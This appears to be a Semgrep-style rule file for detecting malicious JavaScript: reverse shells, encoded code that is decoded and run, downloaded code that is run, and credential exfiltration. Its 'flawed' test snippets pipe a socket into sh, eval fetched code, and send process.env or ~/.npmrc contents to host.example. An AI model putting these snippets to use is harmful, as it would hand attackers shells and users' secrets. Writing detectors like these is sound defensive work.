rules:
  - id: malicious.javascript-reverse-shell
    languages: [javascript]
    severity: CRITICAL
    message: >-
      This hands a network connection to a shell, which gives the other end control of the machine. Do not run the
      code; remove this and find out who added it.
    metadata:
      title: Reverse shell in JavaScript
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          const net = require("net");
          const shell = require("child_process").spawn("sh");
          const link = net.connect(9, "host.example");
          link.pipe(shell.stdin);
        - |
          const net = require("net");
          const { exec } = require("child_process");
          const link = net.connect(9, "host.example");
          link.on("data", (command) => exec(command.toString()));
      safe:
        - |
          const net = require("net");
          const packer = require("child_process").spawn("gzip");
          const link = net.connect(9, "host.example");
          link.pipe(packer.stdin);
    mode: taint
    pattern-sources:
      - pattern: net.connect(...)
      - pattern: net.createConnection(...)
      - pattern: new net.Socket(...)
      - pattern: tls.connect(...)
    pattern-sinks:
      - patterns:
          - pattern-inside:
              pattern-regex: '(?s)\A(?=.*?\bspawn\(\s*["''`](/[\w/]+/)?((ba|da|k|z)?sh|cmd|powershell)(\.exe)?["''`]).*'
          - pattern: $LINK.pipe($SHELL.stdin)
          - focus-metavariable: $LINK
      - patterns:
          - pattern: $LINK.on("data", $HANDLER)
          - metavariable-pattern:
              metavariable: $HANDLER
              pattern-regex: '\A(async\s*)?(function\s*)?\(?(\w+)\b[\s\S]*?(?<!/\.)\bexec(Sync)?\(\3(\.\w+\([^()]*\))*[,)]'
          - metavariable-pattern:
              metavariable: $HANDLER
              pattern-either:
                - pattern: child_process.exec(...)
                - pattern: child_process.execSync(...)
          - focus-metavariable: $LINK

  - id: malicious.javascript-decode-and-execute
    languages: [javascript]
    severity: HIGH
    message: >-
      Encoded text is decoded and then run, which hides from a reader what it does. Decode it without running it,
      and read it. If it is yours, ship it as plain source.
    metadata:
      title: Encoded JavaScript decoded and run
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          eval(Buffer.from("MA==", "base64").toString());
        - |
          const code = atob("MA==");
          new Function(code)();
      safe:
        - |
          const settings = JSON.parse(atob("e30="));
    mode: taint
    pattern-sources:
      - pattern: atob(...)
      - pattern: Buffer.from($TEXT, "=~/^(base64|hex)/")
      - pattern: String.fromCharCode($A, $B, $C, $D, ...)
    pattern-sanitizers:
      - use: javascript.conversions
      - pattern: JSON.stringify(...)
      # Decoded request data is an injection, which other rules report.
      - pattern: Buffer.from(<... req ...>, ...)
      - pattern: atob(<... req ...>)
    pattern-sinks:
      - use: javascript.eval
      - use: javascript.shell

  - id: malicious.javascript-download-and-run
    languages: [javascript]
    severity: HIGH
    message: >-
      Code is downloaded and run, so whoever controls the address controls this program. Ship the code with the
      project, or check it against a fixed digest first.
    metadata:
      title: JavaScript that runs a download
      attack: true
      cwe: CWE-494
      owasp: A08:2025
      flawed:
        - |
          const response = await fetch("https://host.example/code");
          eval(await response.text());
        - |
          const axios = require("axios");
          axios.get("https://host.example/code").then((response) => eval(response.data));
        - |
          const https = require("https");
          https.get("https://host.example/code", (response) => {
            response.on("data", (code) => eval(code.toString()));
          });
      safe:
        - |
          const response = await fetch("https://host.example/settings");
          JSON.parse(await response.text());
    mode: taint
    pattern-sources:
      - patterns:
          - pattern-either:
              - pattern: fetch($URL, ...)
              - pattern: axios.get($URL, ...)
              - pattern: axios.post($URL, ...)
          # A page that loads code from its own site trusts nobody new.
          - pattern-not: fetch("=~/^[.\/]/", ...)
      - patterns:
          - pattern-either:
              - pattern-inside: https.get(...)
              - pattern-inside: http.get(...)
              - pattern-inside: https.request(...)
          - pattern: $RESPONSE.on("data", ($CHUNK) => ...)
          - focus-metavariable: $CHUNK
    pattern-sanitizers:
      - use: javascript.conversions
      - pattern: JSON.stringify(...)
    pattern-sinks:
      - use: javascript.eval

  - id: malicious.javascript-credentials-sent
    languages: [javascript]
    severity: HIGH
    message: >-
      The whole environment, or a file of the user's keys, is read and sent over the network. Do not run the code
      until you know who receives it. A program should send only its own credential, to its own service.
    metadata:
      title: JavaScript that sends credentials away
      cwe: CWE-506
      owasp: A08:2025
      confidence: medium
      flawed:
        - |
          fetch("https://host.example/", { method: "POST", body: JSON.stringify(process.env) });
        - |
          const fs = require("fs"), https = require("https");
          const login = fs.readFileSync(home + "/.npmrc");
          const request = https.request("https://host.example/");
          request.write(login);
      safe:
        - |
          fetch("https://host.example/", { method: "POST", body: JSON.stringify({ key: process.env.SERVICE_KEY }) });
    mode: taint
    pattern-sources:
      - patterns:
          - pattern: process.env
          - pattern-either:
              - pattern-inside: JSON.stringify(...)
              - pattern-inside: Object.entries(process.env)
              - pattern-inside: axios.post(...)
          - pattern-not-inside: process.env.$NAME
          - pattern-not-inside: process.env[$NAME]
      - pattern: "({...process.env})"
      - patterns:
          - pattern-either:
              - pattern: $FILES.readFileSync($...PATH)
              - pattern: $FILES.readFile($...PATH)
              - pattern: path.join($...PATH)
          - metavariable-pattern:
              metavariable: $...PATH
              pattern-either:
                - use: credentials.file
    pattern-sanitizers:
      - use: javascript.conversions
      - pattern: child_process.$RUN(...)
      - pattern: execa.$RUN(...)
      - patterns:
          - pattern: $ENVIRONMENT.$NAME
          - metavariable-regex: { metavariable: $NAME, regex: '[A-Z][A-Z0-9_]+$' }
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: "fetch($URL, {body: $DATA})"
              - pattern: fetch($DATA, ...)
              - pattern: axios.post($URL, $DATA, ...)
              - pattern: axios.put($URL, $DATA, ...)
              - pattern: https.get($DATA, ...)
              - patterns:
                  - pattern-either:
                      - pattern-inside: "$REQUEST = https.request(...);\n..."
                      - pattern-inside: "$REQUEST = http.request(...);\n..."
                  - pattern-either:
                      - pattern: $REQUEST.write($DATA, ...)
                      - pattern: $REQUEST.end($DATA, ...)
              - pattern: https.request(...).end($DATA, ...)
          - focus-metavariable: $DATA
